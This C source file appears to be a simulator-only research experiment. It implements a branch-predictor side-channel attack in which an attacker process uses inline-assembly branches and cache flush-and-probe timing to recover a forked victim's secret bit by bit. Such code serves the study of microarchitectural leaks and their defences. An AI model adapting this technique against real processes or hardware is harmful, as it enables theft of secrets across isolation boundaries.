/* The victim branches on its secret, and the attacker asks the predictor which way it went. */
#include <err.h>
#include <stdio.h>
#include <unistd.h>

#include "../common/user_victim.h"
#include "m5ops.h"
#include "tasks.h"

enum { BITS = 8 * SECRET_BYTES, REPEATS = 10, VOTES = 3, SAME_HISTORY = 200 };

static int requests[2];
static int replies[2];

/* if (*byte & mask) touch(line). So many turns of a loop before it decide its history. */
void branch_on(const volatile uint8_t* byte, unsigned mask, const uint8_t* line, unsigned turns);
__asm__(".text; .balign 64; .type branch_on, @function\n"
        "branch_on: decl %ecx\n"
        "           jnz branch_on\n"
        "           .nops 16\n"
        "           testb %sil, (%rdi)\n"
        "           jnz 1f\n"
        "           lfence\n"
        "           ret\n"
        "           .nops 16\n"
        "1:         movzbl (%rdx), %eax\n"
        "           ret\n"
        ".size branch_on, . - branch_on");

static void be_victim(void) {
    static uint8_t secret[SECRET_BYTES], own_line[1];
    close(requests[1]);
    read_secret(secret);
    wp_watch(secret, sizeof secret);
    unsigned bit = 0;
    for (long served = 1; read(requests[0], &bit, sizeof bit) == sizeof bit; ++served) {
        for (int n = 0; n < REPEATS; ++n)
            branch_on(&secret[bit / 8 % SECRET_BYTES], 1U << bit % 8, own_line, SAME_HISTORY);
        if (write(replies[1], &served, sizeof served) != sizeof served) break;
    }
    _exit(0);
}

static long ask_victim(unsigned bit) {
    long served = 0;
    if (write(requests[1], &bit, sizeof bit) != sizeof bit ||
        read(replies[0], &served, sizeof served) != sizeof served)
        exit_as_child();
    return served;
}

static bool is_predicted_taken(const uint8_t* line) {
    static volatile uint8_t zero[64] __attribute__((aligned(64)));
    static const uint8_t one = 1;
    /* A branch that the BTB has lost is never predicted. Under another history, this brings it
     * back. */
    branch_on(&one, 1, &one, 1);
    (void)*(const volatile uint8_t*)line; /* for its translation */
    flush_line(line);
    flush_line(zero);
    branch_on(zero, 1, line, SAME_HISTORY);
    return is_cached(line);
}

int main(void) {
    require_simulator();
    pin_to(0);
    if (pipe(requests) != 0 || pipe(replies) != 0) err(1, "pipe");
    const uint8_t* probe = share_pages()->probe;
    const pid_t victim = fork();
    if (victim < 0) err(1, "fork");
    if (victim == 0) be_victim();
    close(replies[1]);
    if (!channel_self_test(probe)) return 0;

    unsigned votes[BITS] = {0};
    long served = 0;
    m5_work_begin(0, 0);
    for (unsigned bit = 0; bit < BITS; ++bit)
        for (int n = 0; n < VOTES; ++n) {
            served = ask_victim(bit);
            votes[bit] += is_predicted_taken(probe);
        }
    m5_work_end(0, 0);

    printf("victim runs: %ld of %d\nrecovered:", served, BITS * VOTES);
    for (unsigned index = 0; index < SECRET_BYTES; ++index) {
        unsigned byte = 0;
        for (unsigned bit = 0; bit < 8; ++bit) byte |= (2 * votes[8 * index + bit] > VOTES) << bit;
        printf(" %02x", byte);
    }
    printf("\n");
}
